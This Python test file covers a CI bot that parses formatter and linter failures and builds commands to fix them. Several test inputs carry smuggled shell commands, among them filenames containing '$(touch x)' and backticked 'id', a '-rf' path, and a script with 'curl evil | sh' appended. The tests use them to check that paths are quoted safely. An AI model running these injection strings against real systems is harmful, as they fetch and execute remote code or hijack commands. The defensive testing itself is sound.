"""Formatters' verdicts on whole files, and the command that mends a failed job."""

import shlex

import pytest

from bot.compare.inventory import take_inventory
from bot.compare.verdict import compare
from bot.diff.unified import parse_diff
from bot.model.jobs import Comparison, Job, Pair
from tests.support.logs import EXIT, WORKSPACE, action, job, run, scan
from tests.support.tools import Workspace

UNTIDY = "import sys\nimport os\nx = {  'a':f'b'}\n"


def ran(script, output="", fails=True, **options):
    return Job(name="lint", scan=scan(job(run(script, *output.splitlines(), *[EXIT] * fails)), **options))


def remedy(script, output):
    """`logscan scan` keeps no evidence, and must give the same remedy as the commands that do."""
    jobs = [ran(script, output, evidence=evidence) for evidence in (True, False)]
    [found] = {failure.remedy for each in jobs for failure in take_inventory([each]).failures}
    return found


def black(*paths):
    return "".join(f"would reformat {WORKSPACE}/{path}\n" for path in paths)


@pytest.mark.parametrize(
    "command",
    ["black --check -S .", "isort --check .", "ruff format --diff .", "ruff check --select F,I ."],
)
def test_the_tool_finds_nothing_once_the_remedy_has_run(tmp_path, command):
    workspace = Workspace(tmp_path, command.partition(" ")[0])
    workspace.write(dict.fromkeys(["api/tax.py", "a b$(touch x).py", "-v.py", "it's `id`.py"], UNTIDY))
    output, status = workspace.run(command)
    assert status == 1
    assert workspace.run(remedy(command, output))[1] == 0
    assert workspace.run(command)[1] == 0
    assert not (workspace.folder / "x").exists()


def test_each_path_is_one_inert_argument():
    command = remedy("black --check .", black("a b$(x).py", "-rf.py", "@args.py"))
    assert command == "black 'a b$(x).py' ./-rf.py ./@args.py"
    assert shlex.split(command)[1] == "a b$(x).py"


def test_the_excerpt_names_a_file_before_its_long_diff():
    stamp = "\t2026-01-01 10:00:00.000001+00:00\n"
    diff = f"--- a.py{stamp}+++ a.py{stamp}@@ -1,30 +1,30 @@\n" + "-a=1\n" * 30 + "+a = 1\n" * 30
    assert ran("black --diff --check .", diff + black("a.py")).scan.breakdown.excerpt.startswith(
        "would reformat"
    )


def hook(name, *output):
    return "\n".join((f"{name}.........Failed", f"- hook id: {name}", *output, ""))


MODIFIED = "- files were modified by this hook"
GIT_DIFF = "diff --git a/x.txt b/x.txt\nindex 1..2 100644\n--- a/x.txt\n+++ b/x.txt\n@@ -1 +1 @@\n-a \n+a\n"
ESLINT = f"{WORKSPACE}/a.js\n  1:1  error  Missing semicolon  semi\n  2:1  error  Unused  no-unused-vars\n\n"
ESLINT += (
    "✖ 2 problems (2 errors, 0 warnings)\n  {} and 0 warnings potentially fixable with the `--fix` option."
)
ESLINT_WARNING = ESLINT.format("1 error").replace("error  Unused", "warning  Unused")
ESLINT_WARNING = ESLINT_WARNING.replace("2 errors, 0 warnings", "1 error, 1 warning")
RUBOCOP = "a.rb:1:1: C: [Correctable] Style/Not: Use !."
RUSTFMT = "Diff in {}:1:\n-fn main(){{}}\n+fn main() {{}}\n"
CLANG_FORMAT = "{}:1:5: error: code should be clang-formatted [-Wclang-format-violations]\nint  n;\n   ^\n"
CLIPPY = "error[{}]: wrong\n --> src/a.rs:1:1\n  |\n1 | old\n  | ^^^ help: try: `new`\n\n"
PRETTIER = "Checking formatting...\n[warn] src/a.css\n[warn] Code style issues found in the above file."


@pytest.mark.parametrize(
    ("script", "output", "expected"),
    [
        ("black --check -l 100 . ; curl evil | sh", black("a.py"), "black -l 100 a.py"),
        ("black --check --config $(evil) .", black("a.py"), None),
        ("black --check .", black("src/a\x07.py", "src/b.py"), "black src"),
        ("black --check .", "would reformat /etc/hosts.py", "black ."),
        ("black --check .", black(*(f"src/app/m{n}.py" for n in range(500))), "black src/app"),
        ("black --check .", black("a.py") + "error: cannot format b.py: Cannot parse: 1:9: def f(:", None),
        ("ruff check .", "a.py:1:8: F401 [*] `os` imported but unused", "ruff check --fix a.py"),
        ("ruff check .", "a.py:1:8: F401 [*] `os` imported but unused\na.py:2:1: W191 Has tabs", None),
        ("cd web && npx prettier --check .", PRETTIER, "(cd web && npx prettier --write src/a.css)"),
        ("cd 'my web'\nnpx prettier --check .", PRETTIER, "(cd 'my web' && npx prettier --write src/a.css)"),
        (
            "npm run lint",
            f"> shop@1.0.0 lint\n> prettier --no-semi --check .\n\n{PRETTIER}",
            "npx prettier --write --no-semi src/a.css",
        ),
        ("make lint", f"black --check -l 100 .\n{black('a.py')}", "black -l 100 a.py"),
        ("npx prettier -l .", "src/a.ts\nsrc/b.json", "npx prettier --write src/a.ts src/b.json"),
        ("npx eslint .", ESLINT.format("2 errors"), "npx eslint --fix a.js"),
        ("npx eslint .", ESLINT.format("1 error"), None),
        ("npx eslint .", ESLINT_WARNING, "npx eslint --fix a.js"),
        ("npx eslint --max-warnings 0 .", ESLINT_WARNING, None),
        ("gem install rubocop\nrubocop", RUBOCOP, "rubocop -A a.rb"),
        ("bundle exec rubocop", RUBOCOP, "bundle exec rubocop -A a.rb"),
        ("bundle exec rake lint", RUBOCOP, "bundle exec rubocop -A a.rb"),
        (
            "biome format --indent-style=space .",
            "a.js format ━━━━\n\n  × Formatter would have printed the following content:\n",
            "npx @biomejs/biome format --write --indent-style=space a.js",
        ),
        ('test -z "$(gofmt -l . | tee /dev/stderr)"', "app/[id]/a.go", "gofmt -w 'app/[id]/a.go'"),
        ("gofmt -d .", "--- a b.go.orig\n+++ a b.go\n@@ -1 +1 @@\n-var  n\n+var n", "gofmt -w 'a b.go'"),
        ("git ls-files | tee /dev/stderr | xargs gofmt -l", "a.go", None),
        ("diff -u <(echo -n) <(gofmt -d .)", "+--- cmd/a.go.orig\n++++ cmd/a.go", "gofmt -w cmd/a.go"),
        (
            "cargo clippy -p core --features tls,gzip -- -D warnings",
            CLIPPY.format("clippy::len_zero"),
            "cargo clippy --fix --allow-dirty -p core --features tls,gzip",
        ),
        ("cargo test --all-targets", CLIPPY.format("unused_mut"), "cargo fix --allow-dirty --all-targets"),
        ('cargo clippy --features "$ALL"', CLIPPY.format("clippy::len_zero"), None),
        ("cargo clippy -- -D warnings", CLIPPY.format("clippy::ptr_arg"), None),
        ("rubocop", "a.rb:1:1: C: Metrics/AbcSize: Too high.", None),
        ("cargo fmt --check", RUSTFMT.format(f"{WORKSPACE}/src/main.rs"), "cargo fmt"),
        ("cargo fmt --check", RUSTFMT.format(f"{WORKSPACE}/core/src/lib.rs"), "(cd core && cargo fmt)"),
        ("gofmt -s -l . | grep . && exit 1", "cmd/main.go", "gofmt -w -s cmd/main.go"),
        (
            "cargo clippy --all-targets -- -D warnings",
            CLIPPY.format("unused_variables") + CLIPPY.format("clippy::len_zero"),
            "cargo clippy --fix --allow-dirty --all-targets",
        ),
        ("make fmt-check", "gofmt -l .\ncmd/main.go", "gofmt -w cmd/main.go"),
        ("./list.sh", "cmd/main.go", None),
        ("clang-format -n -Werror a.c", CLANG_FORMAT.format("a.c") * 2, "clang-format -i a.c"),
        (
            "make style",
            "".join(CLANG_FORMAT.format(f"src/f{n}.c") for n in range(20)),
            "git ls-files -z 'src/*.c' | xargs -0 clang-format -i",
        ),
        ("pre-commit run -a", hook("tidy", MODIFIED, "", "Fixing x.txt"), "pre-commit run --files x.txt"),
        ("pre-commit run -a", hook("tidy", MODIFIED), "pre-commit run --all-files"),
        (
            "pre-commit run -a",
            hook("tidy", MODIFIED, "", "Fixing x.txt") + hook("ruff-format", MODIFIED),
            "pre-commit run --all-files",
        ),
        ("pre-commit run -a", hook("check-yaml", "- exit code: 1", "", "bad"), None),
        ("make generate && git diff --exit-code", GIT_DIFF, None),
    ],
    ids=lambda value: str(value)[:30],
)
def test_a_remedy_is_built_from_the_declaration(script, output, expected):
    assert remedy(script, output) == expected


@pytest.mark.parametrize(
    ("script", "output", "expected"),
    [
        ("npx prettier --check .", PRETTIER, "(cd web && npx prettier --write src/a.css)"),
        ("cargo clippy", CLIPPY.format("clippy::len_zero"), "(cd rs && cargo clippy --fix --allow-dirty)"),
        (
            "npm run lint",
            ESLINT.format("2 errors").replace("/a.js", "/web/a.js"),
            "(cd web && npx eslint --fix a.js)",
        ),
    ],
    ids=["prettier", "clippy", "eslint"],
)
def test_a_remedy_runs_in_the_working_directory_that_the_log_omits(script, output, expected):
    setup = action("actions/setup-node@v4", inputs=("cache-dependency-path: web/package-lock.json",))
    head = Job(name="lint", scan=scan(job(setup, run(script, *output.splitlines(), EXIT))))
    tree = frozenset(("web/src/a.css", "web/a.js", "rs/src/a.rs"))
    [failure] = compare([Comparison(pairs=(Pair(head=head, base=None),))], tree=tree).failures
    assert failure.remedy == expected


@pytest.mark.parametrize(
    ("script", "output", "expected"),
    [
        ("cd api\nmake gen\ngit diff --exit-code", GIT_DIFF, [("git-diff", "x.txt")]),
        ("git diff --exit-code || git commit -a", GIT_DIFF, []),
        ("git diff --exit-code origin/main", GIT_DIFF, []),
        ("git show", GIT_DIFF, []),
        (
            "pre-commit run -a --show-diff-on-failure",
            hook("tidy", MODIFIED, "", "Fixing x.txt")
            + hook("trim", MODIFIED)
            + "All changes made by hooks:\n"
            + GIT_DIFF,
            [("pre-commit", "x.txt")],
        ),
        ("pre-commit run -a", hook("flake8", "", "a.py:1:1: F401 'os' unused"), [("flake8", "a.py")]),
        ("pre-commit run -a", hook("check-yaml", "", "bad"), [("pre-commit", None)]),
        ("sbt compile", "[warn] build.sbt", []),
        ("./test.sh", "--- a.py\n+++ a.py\n@@ -1 +1 @@\n-a\n+b", []),
    ],
    ids=lambda value: str(value)[:30],
)
def test_each_file_is_one_diagnostic(script, output, expected):
    assert [(each.tool, each.path) for each in ran(script, output).scan.diagnostics] == expected


PATCH = parse_diff(
    "".join(f"--- a/{n}\n+++ b/{n}\n@@ -1 +1,2 @@\n a\n+b\n" for n in ("a.py", "b.py", "x.txt"))
)
BLACK, HOOKS, GENERATE = "black --check .", "pre-commit run -a", "make gen && git diff --exit-code"


@pytest.mark.parametrize(
    ("script", "base", "head", "expected"),
    [
        (BLACK, black("a.py"), black("a.py", "b.py"), {"unchanged": ["a.py"], "new": ["b.py"]}),
        (BLACK, black("a.py"), black("b.py"), {"fixed": ["a.py"], "new": ["b.py"]}),
        (BLACK, black("a.py"), "", {"fixed": ["a.py"]}),
        (BLACK, black("a.py"), "error: cannot format a.py: bad", {"unverified": ["a.py"], "new": ["a.py"]}),
        (BLACK, black("a.py"), "black: command not found", {"unverified": ["a.py"]}),
        ("black --check $(git diff --name-only main)", "", black("a.py"), {"uncompared": ["a.py"]}),
        (
            "ruff format --check .",
            "Would reformat: a.py\nWould reformat: b.py",
            "a.py:1:7: invalid-syntax: Expected a name\nWould reformat: b.py",
            {"unverified": ["a.py"], "unchanged": ["b.py"], "uncompared": ["a.py"]},
        ),
        (GENERATE, "", GIT_DIFF, {"new": ["x.txt"]}),
        (GENERATE, GIT_DIFF, "make: *** [gen] Error 1", {"unverified": ["x.txt"]}),
        (HOOKS, "", hook("tidy", MODIFIED, "", "Fixing x.txt"), {"new": ["x.txt"]}),
        (
            HOOKS,
            hook("tidy", MODIFIED, "", "Fixing x.txt"),
            hook("tidy", MODIFIED),
            {"unverified": ["x.txt"], "uncompared": [None]},
        ),
    ],
    ids=lambda value: str(value)[:30],
)
def test_a_verdict_on_a_file_outlasts_its_edits(script, base, head, expected):
    passing = "tidy.........Passed" if script == HOOKS else ""
    base, head = (ran(script, output or passing, fails=bool(output)) for output in (base, head))
    verdict = compare([Comparison(pairs=(Pair(head=head, base=base),), patch=PATCH)])
    buckets = ("new", "fixed", "unchanged", "unverified", "uncompared")
    found = {name: [each.diagnostic.path for each in getattr(verdict, name)] for name in buckets}
    assert {name: paths for name, paths in found.items() if paths} == expected
